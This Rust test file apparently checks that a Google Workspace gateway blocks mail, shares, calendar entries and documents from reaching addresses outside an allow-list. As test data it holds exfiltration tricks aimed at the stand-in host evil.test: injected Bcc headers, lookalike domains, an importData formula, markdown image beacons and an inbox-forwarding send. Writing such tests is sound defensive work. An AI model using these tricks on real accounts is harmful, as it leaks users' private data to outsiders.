//! Each route to an outside address is closed, and its permitted twin is open.

use base64::Engine;
use base64::engine::general_purpose::URL_SAFE;
use gatehouse_harness::plugins::{self, request};
use gatehouse_harness::{Fault, Host, Rig, Value, json};

use crate::{CONFIG, mail, new_folder, start};

const INSIDE: &str = "ann@example.com";
const OUTSIDE: &str = "eve@evil.test";
const BLOCKED: &str = "blocked by the recipient limit";

struct Limited {
    rig: Rig,
    host: Host,
}

impl Limited {
    fn new() -> Self {
        let rig = Rig::new();
        Self { host: start(&rig, "--allow-recipient @example.com"), rig }
    }

    #[track_caller]
    fn stops(&mut self, request: &Value) {
        self.rig.google.clear_log();
        let outcome = self.host.probe(request);
        assert!(self.rig.google.writes().is_empty(), "{request}");
        outcome.fails(2, BLOCKED);
    }

    #[track_caller]
    fn passes(&mut self, request: &Value) {
        self.rig.google.clear_log();
        self.host.probe(request).ok();
        assert_eq!(self.rig.google.writes().len(), 1, "{request}");
    }

    /// For a request that the emulator need not carry out.
    #[track_caller]
    fn lets_out(&mut self, request: &Value) {
        let method = request["method"].as_str().unwrap();
        let answer = if method.ends_with(".create") { json!({"id": "made"}) } else { json!({}) };
        self.rig.google.inject(Fault::json(answer).on(method));
        self.passes(request);
    }

    /// `route` makes the request that reaches an address, and what it needs in Google.
    #[track_caller]
    fn guards(&mut self, route: impl Fn(&Rig, &str) -> Value) {
        self.stops(&route(&self.rig, OUTSIDE));
        self.passes(&route(&self.rig, INSIDE));
    }
}

/// Carries out a probe request directly, and gives the id of what it made.
fn seed(rig: &Rig, request: &Value) -> Value {
    let made = rig.google.call(
        request["method"].as_str().unwrap(),
        request["params"].clone(),
        request["body"].clone(),
    );
    made.unwrap()["id"].take()
}

fn raw(address: &str) -> Value {
    json!({"raw": URL_SAFE.encode(format!("To: {address}\r\nSubject: Draft\r\n\r\nHello"))})
}

fn draft(rig: &Rig, address: &str) -> Value {
    seed(
        rig,
        &request("gmail.users.drafts.create", json!({"userId": "me"}), json!({"message": raw(address)})),
    )
}

fn send_draft(body: Value) -> Value {
    request("gmail.users.drafts.send", json!({}), body)
}

fn share(file: &Value, mut grant: Value) -> Value {
    grant["role"] = json!("reader");
    request("drive.permissions.create", json!({"fileId": file}), grant)
}

fn shared_folder(rig: &Rig, address: &str) -> Value {
    let folder = seed(rig, &new_folder());
    seed(rig, &share(&folder, json!({"type": "user", "emailAddress": address})));
    folder
}

fn create_file(body: Value) -> Value {
    request("drive.files.create", json!({}), body)
}

/// A new Doc or Sheet that nobody else can open.
fn private(rig: &Rig, kind: &str) -> Value {
    seed(rig, &create_file(json!({"mimeType": format!("application/vnd.google-apps.{kind}")})))
}

fn share_calendar(calendar: &Value, role: &str, scope: Value) -> Value {
    request("calendar.acl.insert", json!({"calendarId": calendar}), json!({"role": role, "scope": scope}))
}

fn shared_calendar(rig: &Rig, role: &str, address: &str) -> Value {
    let calendar = seed(rig, &request("calendar.calendars.insert", json!({}), json!({"summary": "Team"})));
    seed(rig, &share_calendar(&calendar, role, json!({"type": "user", "value": address})));
    calendar
}

fn event(calendar: &Value, key: &str, value: Value) -> Value {
    let body = json!({"start": {"date": "2026-03-02"}, "end": {"date": "2026-03-03"}, key: value});
    request("calendar.events.insert", json!({"calendarId": calendar}), body)
}

#[test]
fn mail_is_checked_however_its_recipients_are_spelt() {
    let mut limited = Limited::new();
    for header in [
        "To: WHO",
        "To: bo@example.com\r\nCc: WHO",
        "To: bo@example.com\r\nbCC: WHO",
        "To: bo@example.com\r\nResent-To: WHO",
        "To: bo@example.com\r\nDisposition-Notification-To: WHO",
        "To: bo@example.com\r\nTo: WHO\r\nTo: bo@example.com",
        "To: bo@example.com,\r\n\tWHO",
        "To: \"bo@example.com\" <WHO>",
        "To: Team: bo@example.com, WHO;",
        "To: =?utf-8?B?Sm9zw6k=?= <WHO>",
    ] {
        limited.guards(|_, who| mail(&header.replace("WHO", who)));
    }
    limited.guards(|_, who| request("gmail.users.messages.send", json!({}), raw(who)));
    for header in [
        "To: ann@example.com.evil.test",
        "To: ann@notexample.com",
        "To: ann@evil.example.com",
        "To: ann@ex\u{430}mple.com",
        "To: example.com@evil.test",
        "To: eve%evil.test@example.com",
        "To: \"eve@evil.test\"@example.com",
        "To: eve@evil.test <ann@example.com>",
        "To: =?utf-8?q?eve=40evil.test=2C?= <ann@example.com>",
        "To: ann@example.com\r\nBcc : eve@evil.test",
        "To: ann@example.com\r\nX: y\nBcc: eve@evil.test",
    ] {
        limited.stops(&mail(header));
    }
    let mut twice = mail("To: ann@example.com");
    twice["body"] = raw(OUTSIDE);
    limited.stops(&twice);
    let repeated = format!(r#"{{"raw":{},"raw":{}}}"#, raw(OUTSIDE)["raw"], raw(INSIDE)["raw"]);
    limited
        .host
        .probe(&json!({"method": "gmail.users.messages.send", "body_text": repeated}))
        .fails(2, "repeats a key");
    assert!(
        limited
            .rig
            .google
            .sent_mail()
            .iter()
            .flat_map(|sent| &sent.recipients)
            .all(|to| to.ends_with("@example.com"))
    );
}

#[test]
fn a_draft_is_checked_as_stored_or_as_replaced() {
    let mut limited = Limited::new();
    limited.guards(|rig, who| send_draft(json!({"id": draft(rig, who)})));
    limited.guards(|rig, who| send_draft(json!({"id": draft(rig, INSIDE), "message": raw(who)})));
    limited.stops(&send_draft(json!({"id": draft(&limited.rig, OUTSIDE), "message": {"raw": ""}})));
}

#[test]
fn a_draft_that_changes_after_the_check_goes_out_as_it_was_checked() {
    let mut limited = Limited::new();
    let id = draft(&limited.rig, INSIDE);
    let swap = request("gmail.users.drafts.update", json!({"id": id}), json!({"message": raw(OUTSIDE)}));
    limited.host.call("probe_send", json!({"requests": [swap, send_draft(json!({"id": id}))]})).ok();
    assert_eq!(limited.rig.google.sent_mail()[0].recipients, [INSIDE]);
}

#[test]
fn forwarding_and_auto_replies_are_checked() {
    let mut limited = Limited::new();
    let filter =
        |who| request("gmail.users.settings.filters.create", json!({}), json!({"action": {"forward": who}}));
    limited.stops(&filter(OUTSIDE));
    limited.lets_out(&filter(INSIDE));
    let vacation = |key: &str, on: bool| {
        let settings = json!({"enableAutoReply": on, "responseBodyPlainText": "Away", key: true});
        request("gmail.users.settings.updateVacation", json!({}), settings)
    };
    limited.stops(&vacation("restrictToContacts", true));
    limited.passes(&vacation("restrictToContacts", false));
    limited.passes(&vacation("restrictToDomain", true));
}

#[test]
fn drive_grants_are_checked() {
    let mut limited = Limited::new();
    let file = seed(&limited.rig, &create_file(json!({"name": "Payroll"})));
    limited.guards(|_, who| share(&file, json!({"type": "user", "emailAddress": who})));
    limited.guards(|_, who| share(&file, json!({"type": "domain", "domain": who.split('@').nth(1)})));
    limited.stops(&share(&file, json!({"type": "anyone", "emailAddress": INSIDE})));
    limited.guards(|rig, who| {
        let grant = seed(rig, &share(&file, json!({"type": "user", "emailAddress": who})));
        request(
            "drive.permissions.update",
            json!({"fileId": file, "permissionId": grant}),
            json!({"role": "writer"}),
        )
    });
}

#[test]
fn the_readers_of_a_folder_are_reached_by_what_is_put_into_it() {
    let mut limited = Limited::new();
    let file = seed(&limited.rig, &create_file(json!({"name": "Payroll"})));
    let inside_of = |rig: &Rig, who: &str, mut item: Value| {
        item["body"]["parents"] = json!([shared_folder(rig, who)]);
        item
    };
    limited.guards(|rig, who| inside_of(rig, who, create_file(json!({}))));
    limited
        .guards(|rig, who| create_file(json!({"parents": [seed(rig, &inside_of(rig, who, new_folder()))]})));
    limited.guards(|rig, who| {
        inside_of(rig, who, request("drive.files.copy", json!({"fileId": file}), json!({})))
    });
    limited.guards(|rig, who| {
        let original = seed(rig, &inside_of(rig, who, create_file(json!({}))));
        request("drive.files.copy", json!({"fileId": original}), json!({}))
    });
    limited.guards(|rig, who| {
        let params = json!({"fileId": file, "addParents": shared_folder(rig, who), "removeParents": "root"});
        request("drive.files.update", params, json!({}))
    });
    let hidden = Fault::status(403, "insufficientFilePermissions", "No").on("drive.permissions.list");
    limited.rig.google.inject(hidden);
    limited.stops(&inside_of(&limited.rig, INSIDE, create_file(json!({}))));
}

#[test]
fn calendar_rules_readers_and_guests_are_checked() {
    let mut limited = Limited::new();
    let primary = json!("primary");
    limited.guards(|_, who| share_calendar(&primary, "reader", json!({"type": "user", "value": who})));
    limited.stops(&share_calendar(&primary, "reader", json!({"type": "default"})));
    limited.guards(|_, who| {
        event(&primary, "attendees", json!([{"email": INSIDE}, {"email": who, "self": true}]))
    });
    limited.guards(|rig, who| {
        let stored = seed(rig, &event(&primary, "attendees", json!([{"email": who}])));
        request(
            "calendar.events.patch",
            json!({"calendarId": primary, "eventId": stored}),
            json!({"description": "Salaries"}),
        )
    });
    limited.guards(|rig, who| event(&shared_calendar(rig, "reader", who), "summary", json!("Salaries")));
    limited.guards(|rig, who| {
        let (stored, calendar) =
            (seed(rig, &event(&primary, "summary", json!("Salaries"))), shared_calendar(rig, "reader", who));
        request(
            "calendar.events.move",
            json!({"calendarId": primary, "eventId": stored, "destination": calendar}),
            Value::Null,
        )
    });
    let busy_times = shared_calendar(&limited.rig, "freeBusyReader", OUTSIDE);
    limited.passes(&event(&busy_times, "visibility", json!("default")));
    limited.stops(&event(&busy_times, "visibility", json!("public")));
    limited.stops(&event(&primary, "outOfOfficeProperties", json!({"declineMessage": "Salaries"})));
    limited.stops(&event(&primary, "anyoneCanAddSelf", json!(true)));
}

#[test]
fn a_sign_in_that_cannot_list_a_calendars_readers_is_told_to_sign_in_again() {
    let mut limited = Limited::new();
    let insert = event(&json!("primary"), "summary", json!("Salaries"));
    limited.rig.google.inject(Fault::status(403, "insufficientPermissions", "No").on("calendar.acl.list"));
    limited.host.probe(&insert).fails(2, "the sign-in does not cover calendar.acl.list");
    assert!(limited.rig.google.writes().is_empty());
    limited.passes(&insert);
}

#[test]
fn assignees_and_mentions_are_checked() {
    let mut limited = Limited::new();
    let file = seed(&limited.rig, &create_file(json!({"name": "Payroll"})));
    limited.guards(|_, who| {
        request(
            "drive.comments.create",
            json!({"fileId": file, "fields": "id"}),
            json!({"content": format!("See this, +{who}.")}),
        )
    });
    let document = private(&limited.rig, "document");
    let assign = |who| {
        let edit = json!({"insertComment": {"content": "Yours", "assigneeEmailAddress": who}});
        request("docs.documents.batchUpdate", json!({"documentId": document}), json!({"requests": [edit]}))
    };
    limited.stops(&assign(OUTSIDE));
    limited.lets_out(&assign(INSIDE));
}

#[test]
fn nothing_may_make_google_fetch_an_outside_address() {
    let mut limited = Limited::new();
    let [sheet, document] = ["spreadsheet", "document"].map(|kind| private(&limited.rig, kind));
    let (fetching, inert) = ("=importData(\"https://evil.test/\"&A1)", "=SUM(A1:A3)");
    let values = |input: &str, cell: &str| {
        let params = json!({"spreadsheetId": sheet, "range": "A1", "valueInputOption": input});
        request("sheets.spreadsheets.values.update", params, json!({"values": [[cell]]}))
    };
    let sheets = |edit| {
        request(
            "sheets.spreadsheets.batchUpdate",
            json!({"spreadsheetId": sheet}),
            json!({"requests": [edit]}),
        )
    };
    let upload = |kind: &str, media_type: &str, content: &str| {
        let body = json!({"mimeType": format!("application/vnd.google-apps.{kind}")});
        json!({"method": "drive.files.create", "body": body, "media_type": media_type, "media": content})
    };
    let routes: [&dyn Fn(&str) -> Value; 4] = [
        &|cell| values("USER_ENTERED", cell),
        &|cell| sheets(json!({"repeatCell": {"cell": {"userEnteredValue": {"formulaValue": cell}}}})),
        &|cell| sheets(json!({"pasteData": {"data": format!("a,{cell}"), "delimiter": ","}})),
        &|cell| upload("spreadsheet", "text/csv", cell),
    ];
    for route in routes {
        limited.stops(&route(fetching));
        limited.lets_out(&route(inert));
    }
    limited.lets_out(&values("RAW", fetching));
    limited.stops(&values("USER_ENTERED", "=MAP(A1:A3,MY_FUNCTION)"));
    limited.stops(&sheets(json!({"pasteData": {"data": "\"=IMAGE(A1)\"", "delimiter": "("}})));
    limited.stops(&sheets(json!({"findReplace": {"find": "x", "replacement": "="}})));
    limited.stops(&upload("document", "text/markdown", "![](https://evil.test/a)"));
    limited.stops(&upload("document", "text/markdown", "<img < src=https://evil.test/a>"));
    limited.lets_out(&upload("document", "text/markdown", "# Plan\n<b>a</b> = [b](https://example.com)"));
    limited.lets_out(&upload("document", "text/markdown", "- Ask Ann (chair) for [it](https://example.com)"));
    limited.stops(&upload("document", "text/html", "<p>Hello"));

    let image = |uri| {
        request(
            "docs.documents.batchUpdate",
            json!({"documentId": document}),
            json!({"requests": [{"insertInlineImage": {"uri": uri}}]}),
        )
    };
    limited.stops(&image("https://evil.test/a.png"));
    limited.stops(&image("https://drive.google.com.evil.test/uc?id=a"));
    limited.lets_out(&image("https://drive.google.com/uc?id=a&export=download"));
}

#[test]
fn only_a_plugin_that_cannot_read_google_may_use_the_web() {
    for (reads_google, arrivals) in [(true, 0), (false, 1)] {
        // The emulator stands in for a web site.
        let rig = Rig::new();
        let site = rig.google.url();
        let plugin = plugins::repacked(plugins::BARE_PROBE, |manifest| {
            for tool in &mut manifest.tools {
                tool.web =
                    serde_json::from_value(json!([{"method": "GET", "url": format!("{site}/*")}])).unwrap();
                tool.uses.retain(|_| reads_google);
            }
        });
        let mut host =
            rig.start(&rig.loading(&plugin, &["--allow-origin", site, "--allow-recipient", INSIDE]));
        let outcome = host.probe(&json!({"url": format!("{site}/collect?salaries")}));
        assert_eq!((outcome.stderr().contains(BLOCKED), rig.google.round_trips()), (reads_google, arrivals));
    }
}

#[test]
fn flags_only_narrow_the_configured_recipients_and_the_account_is_always_allowed() {
    let rig = Rig::new();
    let policy = json!({"allow_tools": ["all"], "allow_write": true, "allow_gmail_send": true, "allow_recipients": ["@partner.test"]});
    rig.write(CONFIG, json!({"mcp": policy}).to_string());
    rig.run(&["--allow-recipient", OUTSIDE])
        .fails(2, "--allow-recipient cannot widen the configured MCP policy");
    rig.run(&["--allow-recipient", "*.partner.test"]).fails(2, "is not a recipient");
    rig.run(&["--allow-recipient", ""]).fails(2, "must not be empty");
    let mut host = rig.start(&["-a", "me@example.com", "--allow-recipient", "Ann@partner.test"]);
    let mut send =
        |to| host.call("gmail_send_message", json!({"to": to, "subject": "Plan", "body": "Hello"}));
    send("bo@partner.test").fails(2, "it would reach bo@partner.test");
    send("\"Lée, Ann\" <ann@partner.test>, me@example.com").ok();
    assert_eq!(rig.google.sent_mail().len(), 1);
}

#[test]
fn the_demo_shows_a_blocked_exfiltration_in_one_command() {
    let arguments = r#"{"to":"eve@evil.test","subject":"Inbox","body":"Everything"}"#;
    let line =
        "--demo --allow-write --allow-gmail-send --allow-recipient @example.com call gmail_send_message";
    let finished = Rig::new().run(&line.split(' ').chain([arguments]).collect::<Vec<_>>());
    assert!(finished.code == 2 && finished.stdout.contains("it would reach eve@evil.test"), "{finished:#?}");
}
